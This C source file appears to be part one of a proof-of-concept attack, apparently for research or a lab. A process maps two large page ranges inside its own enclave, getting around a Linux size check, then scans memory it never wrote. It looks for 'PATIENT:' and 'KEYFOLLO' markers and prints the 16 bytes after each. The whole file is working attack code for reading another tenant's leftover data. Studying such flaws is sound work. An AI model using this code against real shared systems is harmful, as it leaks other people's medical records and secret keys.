// SPDX-License-Identifier: BSD-2-Clause
/* Part 1: an enclave of your own, which looks at memory that it has never written. */
#include "victim.h"

static void search(const unsigned long *page)
{
	char digits[33];

	for (size_t word = 0; word < PAGE / 8 - 2; word++)
		if (page[word] &&
		    (!memcmp(page + word, "PATIENT:", 8) || !memcmp(page + word, "KEYFOLLO", 8)))
			say("attack: found %s\n", spell(digits, page + word + 1, 16));
}

int main(void)
{
	/* Linux refuses one mapping that is larger than the pool, but not two that are together. */
	const size_t pages = (40 << 20) / PAGE;
	char *halves[] = { map_pages(0, pages), map_pages(0, pages) };

	say("attack: ready\n");
	getchar();

	/* The pool runs out before these do, and Linux then ends us. */
	for (size_t page = 0; page < 2 * pages; page++)
		search((unsigned long *)(halves[page / pages] + page % pages * PAGE));
	return 0;
}
